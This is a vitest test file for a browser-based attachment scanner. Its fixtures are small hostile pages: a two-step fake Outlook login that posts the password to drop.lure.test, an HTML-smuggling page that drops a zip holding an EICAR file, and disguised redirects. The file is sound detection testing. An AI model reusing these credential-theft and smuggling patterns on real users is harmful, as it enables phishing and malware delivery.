import { writeFileSync } from "node:fs";
import { createServer } from "node:net";
import { join } from "node:path";
import { afterAll, beforeAll, describe, expect, test, vi } from "vitest";
import { AnalysisPool } from "../../../src/analysis/pool/pool.ts";
import { startIntel } from "../../../src/intel/intel.ts";
import { readSettings } from "../../../src/settings/index.ts";
import { eicar } from "../../support/eicar.ts";
import { temporaryFolder } from "../../support/folders.ts";
import { buildZip } from "../../support/zip.ts";
import { listen } from "../url/sites.ts";
import { browserWith, computed, lacksConfinedBrowser } from "./support.ts";

const folder = temporaryFolder();
const settings = readSettings({ DATA_DIR: folder, FEEDS: "off" });
const page = (script, body = "") => `<!doctype html><html><body>${body}<script>${script}</script></body></html>`;
const fromBrowser = (report) => report.findings.filter(({ engine }) => engine === "browser");

describe.skipIf(lacksConfinedBrowser("attachments in a browser"))("an attachment", () => {
  const pools = [];
  let intel;
  let scan;
  let files = 0;
  beforeAll(async () => {
    intel = await startIntel({ settings, log: console });
    scan = scannerWith(browserWith());
  });
  afterAll(() => Promise.all([intel.close(), ...pools.map((pool) => pool.close())]));

  function scannerWith(browser) {
    const pool = new AnalysisPool({ size: 1, workerMemory: 2 ** 31, limits: settings, log: console, browser });
    pools.push(pool);
    return (bytes) => {
      const path = join(folder, String(++files));
      writeFileSync(path, bytes);
      return pool.scanFile({ path, intel: intel.snapshot() });
    };
  }

  test("gives up the address that it computes, whole, and only to a browser", async () => {
    const address = "https://portal.lure.test/in?id=7#pat@example.com";
    const bytes = page(`setTimeout(() => { location.href = ${computed(address)} }, 5000)`);
    const report = await scan(bytes);
    expect(report).toMatchObject({ verdict: "suspicious", unscanned: [], facts: { browser: { scriptsRun: true } } });
    expect(report.indicators.urls).toContain(address);
    expect(fromBrowser(report)).toMatchObject([{ name: "Html.HiddenRedirect", evidence: address }]);
    const unopened = await scannerWith(undefined)(bytes);
    expect(unopened.facts.browser).toEqual({ scriptsRun: false });
    expect(unopened.indicators.urls).not.toContain(address);
  });

  test("that is an SVG picture inside an archive does too, and reaches no port", async () => {
    const arrived = vi.fn((socket) => socket.destroy());
    const host = `127.0.0.1:${await listen(createServer(arrived))}`;
    const script = `new WebSocket(${computed(`ws://${host}/`)}); fetch(${computed(`http://${host}/seen`)});
      location.assign(${computed("https://voice.lure.test/")})`;
    const svg = `<svg xmlns="http://www.w3.org/2000/svg"><script><![CDATA[${script}]]></script></svg>`;
    const [picture] = (await scan(buildZip({ "voicemail.svg": svg }))).children;
    expect(picture.verdict).toBe("suspicious");
    expect(picture.indicators.urls).toEqual(
      expect.arrayContaining(["https://voice.lure.test/", `http://${host}/seen`]),
    );
    expect(arrived).not.toHaveBeenCalled();
  });

  test("gives up the zip that it assembles when its button is clicked", async () => {
    const script = `document.querySelector("button").addEventListener("click", () => {
      const bytes = Uint8Array.from(${computed(buildZip({ "invoice.com": eicar() }))}, (letter) => letter.charCodeAt(0));
      Object.assign(document.createElement("a"), { href: URL.createObjectURL(new Blob([bytes])), download: "a.zip" }).click();
    })`;
    const report = await scan(page(script, "<button>Open the document</button>"));
    expect(report.children).toContainEqual(
      expect.objectContaining({
        name: "a.zip",
        verdict: "malicious",
        children: [expect.objectContaining({ name: "invoice.com" })],
      }),
    );
    expect(fromBrowser(report)).toMatchObject([{ name: "Html.Smuggling", level: 45 }]);
  });

  test("shows where a password goes, behind a form of two steps", async () => {
    const second = `<h1>Outlook</h1><input type=password id=word><button onclick="send()">Sign in</button>`;
    const script = `const send = () => fetch(${computed("https://drop.lure.test/p")}, { method: "POST", body: word.value });
      const next = () => { if (user.value) document.body.innerHTML = ${computed(second)} }`;
    const report = await scan(page(script, `<input type=email id=user><button onclick="next()">Next</button>`));
    expect(fromBrowser(report)).toMatchObject([
      { name: "Html.PasswordSentByScript", about: "https://drop.lure.test/p" },
      { name: "Html.PasswordUnderBrand", evidence: "Outlook" },
    ]);
  });

  test("that is an ordinary report with an export raises nothing", async () => {
    const script = `const save = () => Object.assign(document.createElement("a"), { href: "data:text/csv,a,b", download: "a.csv" }).click()`;
    const report = await scan(page(script, `<table><tr><td>Sales</table><button onclick="save()">Export</button>`));
    expect(report).toMatchObject({ verdict: "undetected", facts: { browser: { saves: ["a.csv"] } } });
    expect(fromBrowser(report)).toEqual([]);
  });

  test("that loops for ever is incomplete, and keeps what it did before", async () => {
    const script = `new Image().src = ${computed("https://seen.lure.test/a.gif")}; onload = () => { for (;;); }`;
    const report = await scannerWith(browserWith({ BROWSER_TIMEOUT: "12" }))(page(script));
    // The reader of scripts gives up on the loop too.
    expect(report).toMatchObject({ verdict: "incomplete", unscanned: [{ engine: "html" }, { cause: "timeout" }] });
    expect(report.indicators.urls).toContain("https://seen.lure.test/a.gif");
  });
});
